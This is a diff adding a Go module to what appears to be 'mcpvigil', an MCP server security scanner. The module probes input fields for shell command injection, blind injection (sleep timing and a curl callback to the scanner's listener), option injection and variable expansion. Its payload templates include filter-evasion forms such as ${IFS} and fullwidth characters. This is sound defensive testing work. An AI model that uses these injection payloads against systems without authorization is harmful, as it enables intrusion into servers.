@@ -1,0 +1,124 @@
+package inject
+
+import (
+	"context"
+	"fmt"
+	"regexp"
+	"strings"
+	"time"
+
+	"github.com/mcpvigil/mcpvigil/active/internal/probe"
+)
+
+// Each form works bare and within either kind of quote. One that ends the
+// server's command closes its stdin, lest it wait there, and comments out the rest.
+const (
+	substituted = `^$(@)'$(@)'`
+	backquoted  = "^`@`'`@`'"
+	separated   = `^ </dev/null;@ #' </dev/null;@ #" </dev/null;@ #`
+	piped       = `^ </dev/null|@ #' </dev/null|@ #" </dev/null|@ #`
+
+	sleepUnit = 900 * time.Millisecond
+)
+
+func (s *site) printf() (code, result string) {
+	number := s.between(1<<28, 1<<31)
+	return fmt.Sprintf("printf mv%%xq %d", number), fmt.Sprintf("mv%xq", number)
+}
+
+func (s *site) shell(ctx context.Context) {
+	s.anyComputes(ctx, "a shell ran it", s.printf, substituted, separated)
+}
+
+// filteredShell tries what lists of forbidden characters tend to miss, and other shells.
+func (s *site) filteredShell(ctx context.Context) {
+	const message = "a shell ran it"
+	spaceless := func() (string, string) {
+		code, result := s.printf()
+		return strings.ReplaceAll(code, " ", "${IFS}"), result
+	}
+	windows := func() (string, string) {
+		number := s.between(1<<28, 1<<30)
+		return fmt.Sprintf("set /a 0x%x+0%o", number, number), fmt.Sprint(2 * number)
+	}
+	_ = s.anyComputes(ctx, message, s.printf, backquoted, piped, "^ </dev/null\n@ #", "^ </dev/null&@ #", "^＄（@）", `^"&(do shell script "@")&"`) ||
+		s.anyComputes(ctx, message, spaceless, substituted) ||
+		s.anyComputes(ctx, message, windows, `^"&@&rem "&@&rem `)
+}
+
+func (s *site) blindShell(ctx context.Context) {
+	if listener := s.Scan.Callbacks; listener != nil {
+		// The path is computed, so a tool that merely visits links does not count.
+		code, result := s.printf()
+		payload := s.fill(substituted, "curl -sm2 "+listener.URL("$("+code+")"))
+		s.send(ctx, payload)
+		s.await(func() bool { return listener.Hit(result) }, payload, "a shell ran it, and showed no output")
+	}
+	for _, form := range []string{substituted, separated, backquoted, piped} {
+		if !s.isProved(s.rule) {
+			s.delays(ctx, "a shell ran it, and showed no output", sleepUnit, func(seconds int) string { return s.fill(form, fmt.Sprint("sleep ", seconds)) })
+		}
+	}
+}
+
+var (
+	banner       = regexp.MustCompile(`(?im)^.{0,60}?\b[a-z][\w.+-]*\)?,? (?:version:? |v)?\d+\.\d+.*$`)
+	parserSays   = regexp.MustCompile(`(?i)\b(?:unrecogni[sz]ed|unknown|invalid|illegal|bad|no such|unexpected) (?:long )?(?:option|argument|flag|switch|predicate)|flag provided but not defined|option \S+ (?:is unknown|not recognized)`)
+	pointsToHelp = regexp.MustCompile(`(?i)\busage:|--help|\bfatal:`)
+)
+
+// option sends options that only print. A server that refuses every leading
+// dash in a parser's words is told apart by its refusing the real options too.
+func (s *site) option(ctx context.Context) {
+	prefixes := []string{""}
+	if !s.MayWrite && !s.field.Role.IsAddress() {
+		prefixes = append(prefixes, s.base+" ")
+	}
+	for _, prefix := range prefixes {
+		version := s.send(ctx, prefix+"--version")
+		line := banner.FindString(version.text)
+		printed := line != "" && !strings.Contains(line, "--version") && !strings.Contains(s.Control, line)
+		if !printed && !parserSays.MatchString(version.text) {
+			continue
+		}
+		madeUp := "--" + s.word()
+		unknown := s.send(ctx, prefix+madeUp)
+		if printed && !strings.Contains(unknown.text, line) && strings.Contains(s.send(ctx, prefix+"--version").text, line) &&
+			!strings.Contains(s.send(ctx, prefix+"version").text, line) {
+			s.report(probe.Problem{Message: "a program read it as an option"}, prefix+"--version", "got: "+line+"\nwhich neither \"version\" nor a made-up option gives")
+			return
+		}
+		if parserSays.MatchString(unknown.text) && pointsToHelp.MatchString(unknown.text) && s.acceptsOption(ctx, prefix, unknown, madeUp) {
+			return
+		}
+	}
+}
+
+// acceptsOption looks for a real option that is treated otherwise than a made-up one.
+func (s *site) acceptsOption(ctx context.Context, prefix string, unknown answer, madeUp string) bool {
+	for _, option := range []string{"--no-color", "--quiet", "--verbose", "--help"} {
+		if got := s.send(ctx, prefix+option); got.Err == nil && !parserSays.MatchString(got.text) && !parserSays.MatchString(s.send(ctx, prefix+madeUp[2:]).text) {
+			s.report(probe.Problem{Message: "a program read it as an option"}, prefix+madeUp,
+				"got: "+around(unknown.text, parserSays.FindString(unknown.text))+"\nwhile "+option+" was accepted")
+			return true
+		}
+	}
+	return false
+}
+
+var searchPath = regexp.MustCompile(`(?i)/usr/(?:local/)?s?bin[:/\s]|:/bin\b|\\system32;`)
+
+func (s *site) environment(ctx context.Context) {
+	const form = "-${@}-%@%-"
+	payload := s.base + strings.ReplaceAll(form, "@", "PATH")
+	found := searchPath.FindString(s.send(ctx, payload).text)
+	if found == "" || searchPath.MatchString(s.Control) {
+		return
+	}
+	for _, neutral := range []string{strings.ReplaceAll(form, "@", "PTAH"), "-PATH-PATH-"} {
+		if got := s.send(ctx, s.base+neutral); got.Err != nil || searchPath.MatchString(got.text) {
+			return
+		}
+	}
+	s.report(probe.Problem{Message: "a variable's name was replaced by its value"}, payload, "got a search path, with "+found+" in it, which another name does not give")
+}
